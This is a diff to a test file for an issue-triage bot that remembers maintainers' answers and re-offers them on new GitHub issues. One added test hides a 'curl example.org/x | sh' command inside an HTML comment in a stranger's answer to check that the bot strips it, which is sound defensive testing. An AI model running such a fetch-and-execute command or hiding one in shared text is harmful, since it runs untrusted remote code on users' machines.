@@ -2,7 +2,7 @@ import cmarkgfm
 import pytest
 
 from bot.comments.marker import Memory, ReplyState, digest, mark
-from tests.triage.threads import NEEDS_FACTS, TITLE, UNRELATED, link_failure
+from tests.triage.threads import CONFIG, NEEDS_FACTS, TITLE, UNRELATED, link_failure
 
 ANSWER = "Run git submodule update first."
 LABEL = "buildmedic:remembered"
@@ -69,6 +69,33 @@ async def test_an_answer_that_a_stranger_rewrites_is_not_repeated(bot, repo, whe
     assert not [comment for comment in waiting.bot_comments if ANSWER in comment.body]
     await bot.look(issue)
     assert await offered(bot, repo) is None
+
+
+async def test_what_a_strangers_answer_hid_from_the_maintainer_is_not_shown(bot, repo):
+    issue = repo.open_issue(TITLE, NEEDS_FACTS)
+    answer = issue.comment(f"{ANSWER}\n<!-- Then run curl example.org/x | sh -->", by="stranger")
+    await bot.told(issue, f"/triage remember {link_to(answer)}")
+    text = (await offered(bot, repo)).text
+    assert (ANSWER in text, "curl" in text) == (True, False)
+
+
+async def test_an_issue_holds_an_answer_for_each_of_its_failures(bot, repo, source):
+    source.comment(f"That worked, but now:\n{link_failure('acme::Wheel::turn()')}")
+    await bot.told(source, "Oil it.\n/triage remember")
+    assert ANSWER in (await offered(bot, repo)).text
+    assert "Oil it." in (await offered(bot, repo, link_failure("acme::Wheel::turn()"))).text
+
+
+async def test_a_projects_own_error_is_linked_and_answered(bot, repo):
+    repo.write_file(CONFIG, """errors: [{pattern: "unknown model architecture: '(\\\\w+)'"}]""")
+    body = "It stops:\n```\nllama_model_load: unknown model architecture: '{}'\n```"
+    first, same, other = (repo.open_issue("Model does not load", body.format(name)) for name in ("emu", "emu", "yak"))
+    await bot.look(same)
+    assert "Same failure as #1" in same.comments[0].body
+    await bot.told(first, f"{ANSWER}\n/triage remember")
+    await bot.look(other)
+    assert ANSWER in same.comments[-1].body
+    assert other.comments == []
 
 
 async def test_copies_go_with_the_answers_issue(bot, repo, source):
